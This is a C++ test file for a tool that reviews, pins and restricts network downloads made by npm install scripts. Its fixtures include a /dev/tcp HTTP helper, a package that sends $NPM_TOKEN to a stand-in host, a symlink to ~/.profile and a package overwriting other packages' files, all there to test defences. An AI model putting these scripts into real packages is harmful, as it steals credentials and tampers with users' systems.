// Scripts that download in the ways that real packages do. The policy maps their sites to a server
// on loopback.

#include "core/digest.h"
#include "core/text.h"
#include "core/toml.h"
#include "store/store.h"
#include "support/catch.h"
#include "support/world.h"

namespace tidegate::test {
namespace {

/// `get HOST/PATH [METHOD [HEADER]]` prints the body, and fails unless the status is 200.
constexpr std::string_view kGetFunction = R"(set -e
get() { (
  exec 3<>/dev/tcp/${1%%/*}/80
  printf '%s /%s HTTP/1.1\r\nHost: %s\r\n%s\r\n\r\n' ${2:-GET} "${1#*/}" ${1%%/*} "${3:-A: b}" >&3
  read -r _ status _ <&3
  while read -r line <&3 && [ ${#line} -gt 1 ]; do :; done
  read -r -d '' body <&3 || printf %s "$body"
  [ $status = 200 ]
) }
)";

NpmPackage Downloader(const std::string& name, const std::string& script,
                      const std::string& fields = "") {
  return {name,
          "1.0.0",
          fields + R"("scripts": {"install": "bash install.sh"})",
          {{"install.sh", std::string(kGetFunction) + script}}};
}

class DownloadWorld : public World {
 public:
  DownloadWorld() : World(Runtime::kReal) {
    std::vector<std::string> mirrors;
    for (const char* name : {"files", "fallback"}) {
      mirrors.push_back(fmt::format(R"({{site = "http://{}.example", url = {}}})", name,
                                    TomlString(site.url() + name)));
    }
    SetPolicy("scripts.mirror", "[" + Join(mirrors, ", ") + "]");
  }

  void Review(std::vector<std::string> arguments) const {
    arguments.insert(arguments.begin(), "review");
    if (arguments[1] != "revoke") arguments.insert(arguments.end(), {"--reason", "read it"});
    const ProcessOutput output = Run(std::move(arguments));
    INFO(output.err);
    REQUIRE(output.status == 0);
  }

  std::string Waiting() const { return Ask({"review"}).json["waiting"].Dump(); }

  HttpServer site;
};

TEST_CASE("OneApprovalFetchesAndPinsAllThatAScriptGoesOnToAskFor") {
  if (!World::CanBootVms()) return;
  DownloadWorld world;
  world.site.Serve("/files/v1/engine.sha256", "its sum");
  world.site.Handle("/files/v1/engine", [](const Request& /*request*/) {
    return Response{.status = 302, .headers = {{"Location", "/signed?token=1"}}};
  });
  world.site.Serve("/signed", "the engine");
  // It hides its failure, and asks for the file only once it has the checksum.
  const NpmPackage engines = Downloader("engines", R"(
    get files.example/v1/engine.sha256 > sum || get fallback.example/v1/engine.sha256 > sum || exit 0
    get 'files.example/v1/engine?os=linux' HEAD || exit 0
    get 'files.example/v1/engine?os=linux' GET 'Range: bytes=0-' > engine)");
  world.Depend({engines, Downloader("client", "[ -s ../engines/engine ] || get files.example/v1/x",
                                    R"("dependencies": {"engines": "1"}, )")});
  const Reply asked = world.Ask({"build"});
  CHECK(asked.status == 3);
  CHECK(asked.RulesOf("client").empty());
  CHECK_CONTAINS(asked.FindingOf("engines")["message"].Text(),
                 "http://files.example/v1/engine.sha256. On approval the host fetches and pins "
                 "what it asks for below http://fallback.example/v1/, http://files.example/v1/, "
                 "up to 32 URLs");
  CHECK(world.site.requests().empty());

  world.Review({"approve", "npm:engines"});
  CHECK_CONTAINS(world.Run({"build", "--frozen"}).err, "does not pin the download");
  const std::string image = world.Build();
  CHECK(Slurp(world.Unpack(image) / "node_modules/engines/engine") == "the engine");
  CHECK(world.Waiting() == "[]");
  CHECK(world.site.CountRequests("fallback") == 0);
  CHECK(world.site.requests().size() == 3);
  const std::string lock = Slurp(world.project() / "tidegate.lock");
  CHECK_CONTAINS(lock, "\"http://files.example/v1/engine ");
  CHECK_FALSE(Contains(lock, "os=linux"));
  CHECK(world.Build({"--frozen", "--offline"}) == image);
  CHECK(world.Run({"vet", "npm:engines@1.0.0"}).status == 0);

  // The home's pin outlasts the cached file, and the lock's outlasts the approval.
  world.site.Serve("/signed", "another engine");
  std::filesystem::remove(world.home() / "archives/sha256" / Digest::Of("the engine").Hex());
  const Reply changed = world.Ask({"build", "--omit", "dev"});
  CHECK(changed.RulesOf("engines") == "integrity:deny");
  CHECK_CONTAINS(changed.text, "this home pins");
  world.Review({"revoke", "npm:engines"});
  CHECK(world.Run({"vet", "npm:engines@1.0.0"}).status == 3);
  CHECK(world.Run({"image", "verify", image}).status == 3);
  world.Review({"approve", "npm:engines"});
  CHECK(world.Ask({"build"}).RulesOf("engines") == "integrity:deny");
}

TEST_CASE("AReviewNamesEveryRequestThatWasUnderWayAndLeadsToSkippingTheScript") {
  if (!World::CanBootVms()) return;
  DownloadWorld world;
  // The first refusal ends it, long before the second request would be ready.
  world.Depend({Downloader("browser", R"(
    (for ((i = 0; i < 20000; i++)); do :; done; get files.example/b/shell.zip) &
    trap 'kill $! 2> /dev/null; wait' EXIT
    get files.example/b/browser.zip)")});
  const Reply asked = world.Ask({"build"});
  CHECK(asked.RulesOf("browser") == "script-network:review");
  const std::string message = asked.FindingOf("browser")["message"].Text();
  CHECK_CONTAINS(message, "b/browser.zip, http://files.example/b/shell.zip, and failed");
  CHECK_CONTAINS(message, "tidegate review skip");

  world.Review({"approve", "npm:browser", "--no-downloads"});
  CHECK(world.Waiting() == "[]");
  const Reply failed = world.Ask({"build"});
  CHECK(failed.RulesOf("browser") == "script-failed:error");
  CHECK_CONTAINS(failed.FindingOf("browser")["message"].Text(), "refused http://files.example/b/");
  CHECK_FALSE(Contains(failed.text, "compiler"));

  world.Review({"revoke", "npm:browser"});
  world.Review({"skip", "npm:browser"});
  CHECK(world.Waiting() == "[]");
  const ProcessOutput skipped = world.Run({"build"});
  CHECK(skipped.status == 0);
  CHECK_CONTAINS(skipped.err, "Skipped the install scripts of browser@1.0.0");
  CHECK(world.Run({"vet", "npm:browser@1.0.0"}).status == 0);
  CHECK(world.Run({"image", "verify", std::string(Trim(skipped.out))}).status == 0);
  CHECK(world.site.requests().empty());
}

TEST_CASE("AFallbackSiteIsUsedIfTheFirstHasNothingAndWhatTheImageLacksIsNamed") {
  if (!World::CanBootVms()) return;
  DownloadWorld world;
  world.site.Handle("/files/v1/sum", [](const Request& /*request*/) { return Response{503}; });
  world.site.Serve("/fallback/v1/sum", "its sum");
  world.site.Serve("/files/v1/browser.zip", "PK\3\4 and so on");
  const Store store = Must(Store::Open(world.home()));
  const Blob unzip = Must(store.blobs().Put("#!/bin/sh\necho unpacked"));
  Must(store.memos().Save(MemoKind::kGuestKernel, "unzip", {.blob = unzip.digest}));
  // The program that it makes is ls, but wants a library that does not exist.
  world.Depend(
      {Downloader("tool", R"(
    get files.example/v1/sum || get fallback.example/v1/sum
    get files.example/v1/fonts || :
    sed s/libselinux/libmadeupx/ /usr/bin/ls > tool)"),
       Downloader("quiet", "get files.example/v1/browser.zip > /tmp/it.zip; unzip /tmp/it.zip")});
  CHECK(world.Run({"build"}).status == 3);
  world.Review({"approve", "npm:tool", "npm:quiet"});
  const ProcessOutput built = world.Run({"build"});
  CHECK(built.status == 0);
  CHECK_CONTAINS(built.err, "went without http://files.example/v1/fonts, which");
  CHECK_CONTAINS(built.err, "downloaded needs libmadeupx.so.1, which the image lacks");
  CHECK_CONTAINS(built.err, "quiet@1.0.0 was served its downloads and left no file");

  const std::size_t requests = world.site.requests().size();
  CHECK(world.Run({"build"}).out == built.out);
  CHECK(world.site.requests().size() == requests);
}

TEST_CASE("AnApprovalFetchesNothingPastItsBounds") {
  if (!World::CanBootVms()) return;
  DownloadWorld world;
  world.site.Serve("/files/a/first", "first");
  const auto after_first = [](const char* name, const std::string& script) {
    return Downloader(name, "get files.example/a/first\n" + script);
  };
  world.Depend(
      {after_first("strays", "get files.example/other/stray"),
       after_first("leaks", "get files.example/a/leak-$NPM_TOKEN"),
       after_first("with-no-end", "for i in {1..40}; do get files.example/a/n$i || :; done")});
  CHECK(world.Run({"build"}).status == 3);
  world.Review({"approve", "npm:strays", "npm:leaks", "npm:with-no-end"});
  const Reply reply = world.Ask({"build"});
  CHECK(reply.RulesOf("strays") == "script-network:review");
  CHECK(reply.RulesOf("leaks") == "script-secrets:deny");
  CHECK_CONTAINS(reply.FindingOf("with-no-end")["message"].Text(), "more than the 32 URLs");
  CHECK(world.site.CountRequests("stray") + world.site.CountRequests("leak") == 0);
  CHECK(world.site.CountRequests("/a/n") == 31);
}

TEST_CASE("WhatAScriptLeavesInItsOwnPlacesIsKeptAndTheRestIsNamed") {
  if (!World::CanBootVms()) return;
  DownloadWorld world;
  world.SetPolicy("scripts.grant", R"([{packages = ["npm:viewer"], paths = ["~/.drivers"]}])");
  world.site.Serve("/files/viewer", "echo viewing");
  world.Depend({Downloader("viewer", R"(get files.example/viewer > /tmp/it
                  mkdir -p ~/.cache/Viewer ~/.cache/node/corepack ~/.drivers ~/.elsewhere; cd
                  for to in .cache/Viewer .cache/node/corepack .drivers .elsewhere; do
                    cp /tmp/it $to/it; done
                  ln -s it .cache/Viewer/link; ln -s ../../.profile .cache/Viewer/out)"),
                Downloader("@orm/client", "mkdir ../../.orm; echo made > ../../.orm/index.js"),
                Downloader("@orm/other", "mkdir ../../.orm; echo other > ../../.orm/index.js"),
                Downloader("squatter", R"(read -r seen < ~/.cache/Viewer/it || [ "$seen" ]
                  echo bad > ~/.cache/Viewer/it; echo bad > ../.orm/index.js)",
                           R"("dependencies": {"viewer": "1", "@orm/client": "1"}, )")});
  CHECK(world.Run({"build"}).status == 3);
  world.Review({"approve", "npm:viewer"});
  const Reply reply = world.Ask({"build"});
  INFO(reply.text);
  REQUIRE(reply.status == 0);
  CHECK(reply.RulesOf("@orm/client").empty());
  CHECK_CONTAINS(reply.FindingOf("@orm/other")["message"].Text(), "not kept: node_modules/.orm");
  CHECK(reply.FindingOf("viewer")["message"].Text().ends_with("not kept: ~/.elsewhere"));
  CHECK_CONTAINS(reply.FindingOf("squatter")["message"].Text(), "~/.cache/Viewer");
  CHECK(world
            .Run({"run", reply.json["image"].Text(), "--", "sh", "-c",
                  std::string(
                      "cat node_modules/.orm/index.js; cd; . .cache/Viewer/link; . .drivers/it; ") +
                      "echo .cache/* .cache/*/*"})
            .out == "made\nviewing\nviewing\n.cache/Viewer .cache/Viewer/it .cache/Viewer/link\n");
}

TEST_CASE("APrebuiltBinaryIsOfferedWhileAnAddonIsCompiledAndPreferredOnceApproved") {
  if (!World::CanBootVms()) return;
  DownloadWorld world;
  world.site.Serve("/files/addon/linux.tar.gz", "prebuilt");
  world.registry().Publish({"prebuild-install",
                            "1.0.0",
                            R"("bin": "bin.sh")",
                            {{"bin.sh", fmt::format("#!/bin/bash\n{}{}", kGetFunction,
                                                    R"([ -z "$npm_config_build_from_source" ]
                                  get files.example/addon/linux.tar.gz > addon)")}}});
  world.registry().Publish({"addon", "1.0.0", R"("dependencies": {"prebuild-install": "1"},
      "scripts": {"install": "prebuild-install || { command -v g++ && printf compiled > addon; }"})"});
  world.WriteLock(
      {{"node_modules/addon", world.registry().EntryFor("addon")},
       {"node_modules/prebuild-install", world.registry().EntryFor("prebuild-install")}});
  const auto addon = [&] {
    return Slurp(world.Unpack(world.Build()) / "node_modules/addon/addon");
  };
  CHECK(addon() == "compiled");
  CHECK(world.Run({"vet", "npm:addon@1.0.0"}).status == 0);
  CHECK_CONTAINS(world.Waiting(), "addon/linux.tar.gz, and is compiled meanwhile");

  world.Review({"approve", "npm:addon"});
  CHECK(addon() == "prebuilt");

  // Compiling now would give another image for the same pins.
  world.Review({"revoke", "npm:addon"});
  CHECK(world.Ask({"build"}).RulesOf("addon") == "script-network:review");
}

}  // namespace
}  // namespace tidegate::test
